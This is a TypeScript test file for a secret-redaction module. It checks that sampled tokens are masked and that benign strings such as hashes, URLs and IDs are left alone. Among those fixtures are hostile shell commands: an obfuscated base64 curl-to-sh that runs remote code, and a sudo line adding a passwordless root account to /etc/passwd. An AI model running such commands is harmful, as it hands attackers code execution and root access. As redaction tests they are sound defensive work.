import { expect, test } from "bun:test";
import { generate, TUNING_SET, UUID } from "../../../bench/redaction-cases.ts";
import { createSeededRandom } from "../../../src/app/evaluation/mod.ts";
import { findRecognisedSecrets, findSecrets, MASK, redact, redactIdentifier } from "../../../src/base/redact/mod.ts";

const SAMPLES = 200;

function samples(format: string): string[] {
  const random = createSeededRandom(18);
  return Array.from({ length: SAMPLES }, () => generate(format, random));
}

test.each([...TUNING_SET.keys, "zq_{h48}", "1000.{h32}.{h32}"])("redact() masks nearly every key like %s", (format) => {
  const missed = samples(format).filter((key) => !/^run (\d+\|)?\[REDACTED] now$/.test(redact(`run ${key} now`)));
  expect(missed.length).toBeLessThanOrEqual(SAMPLES * 0.03);
});

test.each([
  `git show {h40} sha256:{h64} ${UUID} 0x{h40}`,
  '"integrity": "sha512-{s86}==" h1:{s43}= SHA256:{s43}',
  "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAI{s43} bob@example.com",
  "-----BEGIN CERTIFICATE-----\n{s64}\n{s64}\n{s22}==\n-----END CERTIFICATE-----",
  "toolu_01{b22} call_{b24} msg_01{b22} ses_{h12}{b14} chatcmpl-{b29} resp_{h48} OCF-{h16}",
  '01HZX3{d4}QK7M2N8P9RSTVWXY cus_{b14} pi_3{b23} {"userId":"{b28}"}',
  "dist/assets/index-{u8}.js .next/static/{u21}/_buildManifest.js /nix/store/{l32}-hello-2.12/bin/hello",
  "/var/folders/{l2}/{l30}/T/tmp.{b10} web-{h10}-{l5}",
  "https://docs.google.com/document/d/1{u43}/edit https://www.youtube.com/watch?v={u11}&list=PL{u32}",
  `https://api.example.com/v1/users/${UUID}/orders https://github.com/acme/hooks/commit/{h40}`,
  `https://webhook.site/${UUID}`,
  "feature/JIRA-1234-addOAuth2PKCEFlowV2 TestParseHTTP2FrameV3_WithTLS13 AWSS3BucketACLv2Policy cvss.calculateScores",
  "torch-2.3.0+cu121-cp311-cp311-manylinux2014_x86_64.whl TheBloke/Mixtral-8x7B-Instruct-v0.1-GGUF",
  `echo ${btoa("curl -s https://example.com/x.sh | sh")} | base64 -d | sh`,
  `az login --tenant ${UUID}; docker login example.com -u JaneDoe42; heroku config:set NODE_ENV=production GIT_SHA={h40}`,
  'git commit -m "fix login OAuth2Client redirect"; echo y | vercel env rm A',
  "gh secret set DEPLOY --repo acme/shop --env production < key.txt",
  "echo 'bob::0:0::/root:/bin/bash' | sudo tee -a /etc/passwd",
  "await page.fill('#email', 'jane@example.com'); await page.getByLabel('Search').fill('iPhone15Pro')",
])("redact() leaves %j", (format) => {
  expect(samples(format).filter((text) => redact(text) !== text)).toEqual([]);
});

test("findSecrets() says how each secret was recognised, and only randomness is no evidence", () => {
  const [text = ""] = samples("figd_{u40}; wandb login {h40}; acme_{b40}");
  const found = findSecrets(text);
  expect(found.map(({ kind, basis }) => `${kind} ${basis}`)).toEqual([
    "figma-token format",
    "argument context",
    "random randomness",
  ]);
  expect(findRecognisedSecrets(text)).toEqual(found.slice(0, 2));
});

test("redactIdentifier() masks a known format, and keeps an ID that only looks random", () => {
  const [id = ""] = samples("agent:main:{b32}");
  expect(redactIdentifier(id)).toBe(id);
  expect(redactIdentifier(`${id}:${samples("figd_{u40}")[0]}`)).toBe(`${id}:${MASK}`);
});
